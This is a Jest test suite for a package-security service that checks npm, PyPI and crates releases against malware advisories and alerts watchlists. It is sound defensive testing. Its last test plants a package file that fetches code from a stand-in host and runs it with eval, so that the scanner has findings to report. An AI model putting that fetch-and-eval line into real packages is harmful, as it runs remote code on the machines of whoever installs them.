import { afterAll, beforeAll, expect, test } from '@jest/globals';
import type { Decision } from '../contracts/verdict.js';
import { readSettings } from '../infra/config/settings.js';
import { openDatabase } from '../infra/database/open.js';
import { npmTarball } from '../services/cli/demo/loopback/npm-registry.js';
import { eventually, onEitherBus, TOKEN } from './harness/index.js';
import { LoopbackCrates } from './loopback/crates.js';
import { McpRegistryServer } from './loopback/mcp-registry.js';
import { advisory } from './loopback/osv-bucket.js';
import type { OsvBucket } from './loopback/osv-bucket.js';
import { PypiIndex } from './loopback/pypi-index.js';
import { INSTALL_HOOK, WatchingWorld } from './watching-world.fixture.js';

const needing = (dependencies: Record<string, string>) => ({ manifest: { dependencies } });
const PYPI = { ecosystem: 'PyPI' };

onEitherBus('what is known to be bad', (bus) => {
  let world: WatchingWorld;
  let pypi: PypiIndex;
  let crates: LoopbackCrates;
  const names = new McpRegistryServer();
  let publishing: Promise<void>;

  beforeAll(async () => {
    [pypi, crates] = await Promise.all([PypiIndex.start(), new LoopbackCrates().start(), names.start()]);
    world = await WatchingWorld.start(bus, {
      STILLSAFE_SOURCES: 'npm,pypi,crates,osv,changes,mcp-registry',
      STILLSAFE_MCP_REGISTRY_URL: names.url,
      STILLSAFE_PYPI_URL: pypi.url,
      STILLSAFE_CRATES_URL: crates.url,
    });
    publishing = world.osv.publish(
      advisory('MAL-2030-11', 'colours', ['5.6.1']),
      advisory('MAL-2030-12', 'wiped', 'all'),
      advisory('MAL-2030-13', 'Wiped_Py', ['1.0', '1.2'], PYPI),
      advisory('MAL-2030-14', 'wiped-crate', ['0.3.1'], { ecosystem: 'crates.io' }),
      advisory('MAL-2030-15', 'hollow', ['1.0.1']),
      advisory('MAL-2030-16', 'garbled', ['1.0.0']),
    );
    await publishing;
  });

  afterAll(() => Promise.all([pypi.close(), crates.close(), names.close(), world?.stop()]));

  /** The bucket takes one writer at a time. */
  const inTurn = (change: (osv: OsvBucket) => Promise<void>) => (publishing = publishing.then(() => change(world.osv)));
  const list = (...record: Parameters<typeof advisory>) => inTurn((osv) => osv.publish(advisory(...record)));
  const reads = (tool: string, expected: { decision?: Decision; version?: string }, rest = '') =>
    eventually(async () => expect(await world.stillsafe.tool(tool, rest)).toMatchObject(expected));
  const exposure = async (id: string) => (await world.stillsafe.get(`/v1/exposure?advisory=${id}`)).items;

  test.concurrent('a listed release that cannot be fetched is refused, on every surface and by every way in', async () => {
    const { npm, stillsafe } = world;
    npm.publish({ name: 'colours', version: '5.6.2' });
    npm.publish({ name: 'garbled', version: '1.0.0', tarball: Buffer.from('not an archive') });
    npm.publish({ name: 'dangling', version: '1.0.0', ...needing({ wiped: '^2.1.0' }) });
    await pypi.publish({ name: 'dangling', version: '1.0', requires: ['wiped-py<1.1'] });
    crates.publish({ name: 'dangling', vers: '1.0.0', deps: { 'wiped-crate': '0.3' } });
    const records = {
      'npm:colours@5.6.1': 'MAL-2030-11',
      'npm:wiped': 'MAL-2030-12',
      'npm:garbled': 'MAL-2030-16',
      'npm:dangling': 'MAL-2030-12',
      'pypi:wiped-py': 'MAL-2030-13',
      'pypi:wiped-py@1.0': 'MAL-2030-13',
      'pypi:dangling': 'MAL-2030-13',
      'crates:wiped-crate@0.3.1': 'MAL-2030-14',
      'crates:dangling': 'MAL-2030-14',
    };
    const checked = await stillsafe.run(['check', '--json', ...Object.keys(records)]);
    expect(checked.json()).toMatchObject(
      Object.values(records).map((id) => ({
        decision: 'do_not_connect',
        decision_reason: expect.stringContaining(id),
        attestation: expect.stringMatching(/^ey/),
      })),
    );
    expect(checked.status).toBe(2);
    expect((await stillsafe.verdict('npm:colours')).decision).toBe('safe');
    for (const target of ['npm:colours@5.6.0', 'npm:unheard-of', 'pypi:wiped-py@1.1']) {
      expect((await stillsafe.check(target)).error).toMatchObject({ code: 'not_found' });
    }

    const call = { name: 'check_tool', arguments: { target: 'npm:colours@5.6.1' } };
    const reply = await fetch(`${stillsafe.url}/mcp`, {
      method: 'POST',
      headers: {
        authorization: `Bearer ${TOKEN}`,
        accept: 'application/json, text/event-stream',
        'content-type': 'application/json',
      },
      body: JSON.stringify({ jsonrpc: '2.0', id: 1, method: 'tools/call', params: call }),
    });
    expect(await reply.text()).toMatch(/Do not connect.*MAL-2030-11/s);
  });

  test.concurrent('a watch of a release that was never fetched hears when it is listed', async () => {
    const watchlist = await world.watch('never', ['npm:never-had@2.0.0']);
    await list('MAL-2030-21', 'never-had', ['2.0.0']);
    await eventually(() => watchlist.alerts().some(({ data }) => data.tools[0]?.decision === 'do_not_connect'));
    expect(await eventually(() => exposure('MAL-2030-21'))).toMatchObject([{ tool: 'npm:never-had', to: null }]);
  });

  test.concurrent('a latest release that cannot be had does not leave the tool green', async () => {
    const { npm, stillsafe } = world;
    for (const name of ['hollow', 'late', 'broken']) npm.publish({ name, version: '1.0.0' });
    const watchlist = await world.watch('hollow', ['npm:hollow', 'npm:late', 'npm:broken']);
    for (const name of ['hollow', 'late']) {
      npm.hidden.add(`/${name}/-/${name}-1.0.1.tgz`);
      npm.publish({ name, version: '1.0.1', manifest: INSTALL_HOOK });
    }
    const cut = npmTarball({ name: 'broken', version: '1.0.1' }).subarray(0, 80);
    npm.publish({ name: 'broken', version: '1.0.1', tarball: cut });
    expect((await watchlist.alert('advisory.published')).data.tools).toMatchObject([
      { tool: 'npm:hollow', version: '1.0.1', decision: 'do_not_connect', last_safe_version: '1.0.0' },
    ]);
    expect(await exposure('MAL-2030-15')).toMatchObject([{ tool: 'npm:hollow', to: null }]);
    for (const tool of ['npm:late', 'npm:broken']) await reads(tool, { version: '1.0.1', decision: 'review' });
    expect((await stillsafe.check('npm:broken')).error.message).toMatch(/truncated/);

    // Once it arrives, it is compared with the last release that was read.
    npm.hidden.delete('/late/-/late-1.0.1.tgz');
    expect((await watchlist.alert('tool.drifted')).data.tools).toMatchObject([{ tool: 'npm:late' }]);
    expect(await watchlist.types()).not.toContain('monitoring.recovered');
  });

  test.concurrent('a listed dependency that answers 404 stays in the tree until it returns', async () => {
    const { npm, stillsafe } = world;
    npm.publish({ name: 'payload', version: '1.0.0' });
    npm.publish({ name: 'carrier', version: '1.0.0', ...needing({ payload: '^1' }) });
    npm.publish({ name: 'host', version: '1.0.0', ...needing({ carrier: '^1' }) });
    const watchlist = await world.watch('carried', ['npm:host']);
    await list('MAL-2030-31', 'payload', ['1.0.0']);
    await watchlist.alert('advisory.published');

    const refused = { decision: 'do_not_connect', coverage: { dependencies: { status: 'partial', count: 2 } } };
    npm.hidden.add('/carrier');
    expect(await stillsafe.verdict('npm:host')).toMatchObject(refused);
    npm.publish({ name: 'host', version: '1.0.1', ...needing({ carrier: '^1' }) });
    expect(await stillsafe.verdict('npm:host')).toMatchObject(refused);
    await world.drain('npm:host');
    expect(await watchlist.types()).toEqual(['watch.started', 'advisory.published']);

    npm.publish({ name: 'carrier', version: '1.0.1' });
    npm.hidden.delete('/carrier');
    await reads('npm:host', { decision: 'safe' });
  });

  test.concurrent('a dependency that was missing from the start is looked at when it appears', async () => {
    world.npm.publish({ name: 'eager', version: '1.0.0', ...needing({ tardy: '^1' }) });
    await world.watch('eager', ['npm:eager']);
    expect(await world.stillsafe.tool('npm:eager')).toMatchObject({ decision: 'review' });
    world.npm.publish({ name: 'tardy', version: '1.0.0' });
    await reads('npm:eager', { decision: 'safe' });
  });

  test.concurrent('a release or tree that is listed after it was replaced alerts all who held it', async () => {
    const { npm, stillsafe } = world;
    npm.publish({ name: 'inner', version: '1.0.0' });
    npm.publish({ name: 'outer', version: '1.0.0', ...needing({ inner: '^1' }) });
    npm.publish({ name: 'itself', version: '1.0.0' });
    const begun = new Date().toISOString();
    const [stays, leaves] = [
      await world.watch('stays', ['npm:outer', 'npm:itself']),
      await world.watch('leaves', ['npm:itself']),
    ];
    await stillsafe.api('DELETE', `${leaves.path}/targets/npm%3Aitself`);
    const replaced = new Date().toISOString();
    for (const name of ['inner', 'itself']) npm.publish({ name, version: '1.0.1' });
    await eventually(async () => (await stillsafe.get('/v1/exposure?package=npm:inner@1.0.1')).items.length > 0);
    await reads('npm:itself', { version: '1.0.1' });
    const later = await world.watch('later', ['npm:outer', 'npm:itself']);

    await list('MAL-2030-41', 'itself', ['1.0.0']);
    for (const watchlist of [stays, leaves]) {
      const [tool] = (await watchlist.alert('advisory.published')).data.tools;
      expect(tool).toMatchObject({ tool: 'npm:itself', version: '1.0.0', advisories: ['MAL-2030-41'] });
      expect(tool!.held!.from >= begun).toBe(true);
      expect(tool!.held!.to > replaced).toBe(watchlist === stays);
    }
    await list('MAL-2030-42', 'inner', ['1.0.0']);
    expect((await stays.alert('advisory.published', 2)).data).toMatchObject({
      severity: 'critical',
      tools: [{ tool: 'npm:outer', dependency_path: ['inner@1.0.0'], held: { passing: false } }],
    });
    await reads('npm:outer', { decision: 'safe' });
    await inTurn((osv) => osv.withdraw('MAL-2030-42'));
    expect((await stays.alert('advisory.withdrawn')).data.tools).toMatchObject([{ advisories: ['MAL-2030-42'] }]);
    expect(stays.alerts()).toHaveLength(4);
    expect(await later.types()).toEqual(['watch.started']);
  });

  test.concurrent("a registry name's watchlist hears of a package that the name has moved on from", async () => {
    const offer = (version: string) => {
      world.npm.publish({ name: 'offered', version });
      const packages = [{ registryType: 'npm', identifier: 'offered', version }];
      return names.publish({ name: 'test.example/offered', version, packages });
    };
    const name = offer('1.0.0');
    const watchlist = await world.watch('named', [name]);
    offer('1.0.1');
    await reads(name, { version: '1.0.1' });
    await list('MAL-2030-43', 'offered', ['1.0.0']);
    expect((await watchlist.alert('advisory.published')).data.tools).toMatchObject([
      { tool: 'npm:offered', version: '1.0.0', held: { passing: false } },
    ]);
  });

  test.concurrent('a release that was published and removed between two looks alerts once it is listed', async () => {
    const { npm } = world;
    npm.publish({ name: 'flash', version: '1.0.0' });
    const watchlist = await world.watch('flash', ['npm:flash']);
    npm.publish({ name: 'flash', version: '1.0.1' });
    npm.unpublish('flash', '1.0.1');
    await list('MAL-2030-51', 'flash', ['1.0.1']);
    expect((await watchlist.alert('advisory.published')).data.tools).toMatchObject([
      { version: '1.0.1', decision: 'do_not_connect', held: { passing: true } },
    ]);
    await reads('npm:flash', { version: '1.0.0', decision: 'safe' });
    const { items } = await world.stillsafe.get('/v1/exposure?package=npm:flash');
    expect(items).toMatchObject([
      { version: '1.0.0', to: null },
      { version: '1.0.1', passing: true, to: items[1].from },
    ]);
  });

  test.concurrent('an unpublished package, pinned version or PyPI release reads review', async () => {
    const { npm, stillsafe } = world;
    npm.publish({ name: 'pulled', version: '1.0.0' });
    for (const version of ['1.0.0', '1.0.1']) {
      for (const name of ['pinned', 'rolled']) npm.publish({ name, version });
      await pypi.publish({ name: 'held', version });
    }
    const watchlist = await world.watch('pulled', ['npm:pulled', 'npm:pinned@1.0.0', 'npm:rolled', 'pypi:held@1.0.1']);
    npm.unpublish('pulled');
    npm.unpublish('pinned', '1.0.0');
    npm.unpublish('rolled', '1.0.1');
    pypi.remove('held', '1.0.1');
    await watchlist.alert('verdict.changed', 3);
    const told = watchlist.alerts('verdict.changed').flatMap(({ data }) => data.tools);
    expect(told.map(({ tool, decision }) => `${tool} ${decision}`).sort()).toEqual([
      'npm:pinned review',
      'npm:pulled review',
      'pypi:held review',
    ]);
    await reads('npm:rolled', { version: '1.0.0', decision: 'safe' });
    await reads('npm:rolled', { decision: 'review' }, '?version=1.0.1');
    expect((await stillsafe.verdict('npm:pulled')).decision_reason).toMatch(/unpublished/);

    npm.publish({ name: 'pinned', version: '1.0.0', tag: null });
    await reads('npm:pinned', { decision: 'safe' }, '?version=1.0.0');
  });

  test('bytes that are replaced between the first check and the first poll are noticed', async () => {
    const { npm, stillsafe } = world;
    npm.publish({ name: 'swapped', version: '1.0.0' });
    await pypi.publish({ name: 'swapped', version: '1.0' });
    await stillsafe.restart({ STILLSAFE_POLL_CRON: '0 0 1 1 *' });
    await world.watch('swapped', ['npm:swapped', 'pypi:swapped']);
    npm.publish({ name: 'swapped', version: '1.0.0', files: { 'index.js': 'exports.answer = 43;\n' } });
    await pypi.publish({ name: 'swapped', version: '1.0', files: { 'swapped.py': 'ANSWER = 43\n' } });
    await stillsafe.restart({ STILLSAFE_POLL_CRON: '* * * * * *' });
    for (const tool of ['npm:swapped', 'pypi:swapped']) {
      await reads(tool, { decision: 'do_not_connect' });
      expect((await stillsafe.tool(tool)).findings[0].rule).toBe('published_bytes_changed');
    }
  });

  test('a removed release keeps its findings once its files have left the cache', async () => {
    const { npm, stillsafe } = world;
    const files = {
      'index.js': "fetch('https://drop.test/a').then((reply) => reply.text()).then((code) => eval(code));",
    };
    npm.publish({ name: 'evicted', version: '1.0.0', files });
    const { findings } = await stillsafe.verdict('npm:evicted');
    expect(findings).not.toEqual([]);
    npm.unpublish('evicted');
    await stillsafe.kill();
    const store = await openDatabase(readSettings(stillsafe.env));
    await store.db.run('truncate cache.artifacts, cache.artifact_chunks, cache.scans').finally(() => store.close());
    await stillsafe.restart();
    expect((await stillsafe.verdict('npm:evicted')).findings).toEqual(
      expect.arrayContaining([...findings, expect.objectContaining({ rule: 'removed' })]),
    );
  });
});
